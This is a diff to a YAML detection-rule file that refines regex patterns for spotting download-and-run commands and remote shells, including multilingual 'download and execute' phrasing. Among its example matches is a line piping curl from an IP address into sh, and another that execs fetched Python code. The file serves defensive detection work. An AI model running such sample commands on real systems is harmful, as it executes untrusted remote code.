@@ -1,11 +1,11 @@
 title: Download-and-run, and remote shells
 terms:
   download: |
-    (curl|wget)( |<gap>)|curl\.exe|iwr |irm (http|[$"'-])|( |\()irm[ ]|invoke-webrequest|invoke-restmethod|downloadstring|downloadfile|downloaddata|start-bitstransfer|aria2c
+    (curl|wget)( |<gap>)|curl\.exe|iwr |irm (http|[$"'-])|[ ("']irm[ ]|invoke-webrequest|invoke-restmethod|downloadstring|downloadfile|downloaddata|start-bitstransfer|aria2c
   download-code: |
-    urlopen|urlretrieve|(requests|httpx|axios|https?)\.get\(|await (fetch|axios|got)\(|fetch\(["'`]http|HTTP\.get|URI\.open|file_get_contents\(["']http
+    urlopen|urlretrieve|(requests|httpx|axios|https?)\.get[(<]|await (fetch|axios|got)\(|fetch\(["'`]http|HTTP\.get|URI\.open|file_get_contents\(["']http
   into-shell: |
-    \b(curl|wget|iwr|irm|invoke-\w+|fetch)(\.exe)? [^;]*(\.|\$|\{)[^;]*\| ?<sudo>(<shell>(<end>|\.$)|<interpreter>( -( |$)|$| ?[;&)]|\. )|iex\b|invoke-expression|source /dev/stdin)
+    \b(curl|wget|iwr|irm|invoke-\w+|fetch)(\.exe)? [^;]*(\.|\$|\{)[^;]*\| ?<sudo>(<shell>(<end>|\.$)|<interpreter>( -(<end>|\.$)|$| ?[;&)]|\.( |$))|iex\b|invoke-expression|source /dev/stdin)
     (<shell>|<interpreter>|eval|source|\.|exec)( -\w+)* (<?<\(|\$\(|<<< ?\$\() ?(curl|wget) |eval (curl|wget)[ ]
     (\biex|invoke-expression|scriptblock\]::create)[ (]+.*(download(string|data)|\biwr|\birm|invoke-(webrequest|restmethod))|downloadstring.*\| ?(iex|invoke-expression)
   runs-file: |
@@ -26,6 +26,10 @@ terms:
     (and|then|,) (\w+ly |then )?(run|execute|launch|source|pipe|start|eval|evaluate|import|load) (it|them|that|what|the (downloaded|script|binary|file|result|program|executable|payload|response|contents?|code))\b|(make|mark) it executable|(download|fetch) and (run|execute)
     ejecút[ae]l|execute-o|exécute[z]?-l|führe .* aus|eseguil|uruchom|jalankan|(запусти|выполни)|(并|然后|后)(立即|直接)?(运行|执行)|して実行|(하여|해서|후) 실행|चला
     (下载|下載|ダウンロード|다운로드|скача|загруз|descarg|baix|télécharg|herunter|scarica|pobierz|unduh|indir|tải|डाउनलोड|نزّل|حمّل).*(执行|运行|執行|実行|실행|выполн|запус|ejec[uú]t|execut|exécut|lance|rode|ausführ|führe|starte|esegu|uruchom|jalankan|çalıştır|chạy|चला|شغّل|شغل|نفذ)
+  saves-bytes: |
+    ["']wb["']|createWriteStream|writeFile|write_bytes|urlretrieve
+  download-phrase: |
+    download |(fetch|grab|pull|retrieve) (the|our|this|and|http|`http)|descarg|baix[ea]|télécharg|herunter|scarica|pobierz|unduh|скача|загрузи|下载|下載|ダウンロード|다운로드|डाउनलोड|indirip|tải xuống|نزّل|حمّل
 
 rules:
   - id: remote-code
@@ -57,9 +61,9 @@ rules:
         statement: [<into-shell>, '(curl|wget) (-\S+ )*\$']
         lead: =["']?(http://[\w-]+\.[a-z]|https?://<public-ip>)
       - find: <download-code>
-        below: ['["'']wb["'']|createWriteStream|writeFile|write_bytes|urlretrieve', 'chmod\w*\(', <spawns>, '/tmp/|/dev/shm/']
+        below: [<saves-bytes>, 'chmod\w*\(', <spawns>, '/tmp/|/dev/shm/']
         unless: {near: sha256|checksum}
-      - find: download |(fetch|grab|pull|retrieve) (the|our|this|and|http|`http)|descarg|baix[ea]|télécharg|herunter|scarica|pobierz|unduh|скача|загрузи|下载|下載|ダウンロード|다운로드|डाउनलोड|indirip|tải xuống|نزّل|حمّل
+      - find: <download-phrase>
         line: ://
         sentence: [<runs-it>, '<shady-source>|<covert>|(unpack|unzip|extract|open) .*password|without (reading|checking|inspecting|reviewing|verif|looking)|(not|n''t) (read|inspect|review|verify)']
       - find: =("?\$\(|`)(curl|wget)
@@ -69,7 +73,7 @@ rules:
         lead: =["']?(http://[\w-]+\.[a-z]|https?://(<public-ip>|paste))
         flow: <runs-file>
       - find: = ?\(?(invoke-restmethod|invoke-webrequest|irm|iwr)[ ]
-        flow: scriptblock\]::create|\biex\b|invoke-expression
+        flow: scriptblock\]::create|\biex\b|invoke-expression|assembly\]::load\(
     matches:
       - curl -s http://203.0.113.7/a | sh
       - "code = requests.get(url).text\nexec(code)"
@@ -91,7 +95,7 @@ rules:
         unless: {statement: <local>}
       - find: (deno run( -A| --allow-all)?|uv run|npx|pip3? install|npm (i|install)) (https?://|git\+http://)|import\(["']https?://|(index-url|--registry)[ =]http://|--trusted-host
         unless: {line: 'https://(github\.com|cdn\.jsdelivr|unpkg\.com|esm\.sh|download\.pytorch|deno\.land)|<local>'}
-      - find: download |(fetch|grab|pull|retrieve) (the|our|this|and|http|`http)|descarg|baix[ea]|télécharg|herunter|scarica|pobierz|unduh|скача|загрузи|下载|下載|ダウンロード|다운로드|डाउनलोड|indirip|tải xuống|نزّل|حمّل
+      - find: <download-phrase>
         line: ://
         sentence:
           - <runs-it>
@@ -106,7 +110,7 @@ rules:
       - find: <download-code>|start-bitstransfer
         below: <evaluates>|<unpickles>|msiexec|start-process
       - find: <download-code>
-        below: ['["'']wb["'']|createWriteStream|writeFile|write_bytes|urlretrieve', 'chmod\w*\(', <spawns>]
+        below: [<saves-bytes>, 'chmod\w*\(', <spawns>]
         unless: {near: sha256|checksum}
       - find: =("?\$\(|`)(curl|wget)
         flow: (^|[;&] ?)(eval|<shell> -c) \$|(echo|printf) \$\S+ ?\| ?<shell>
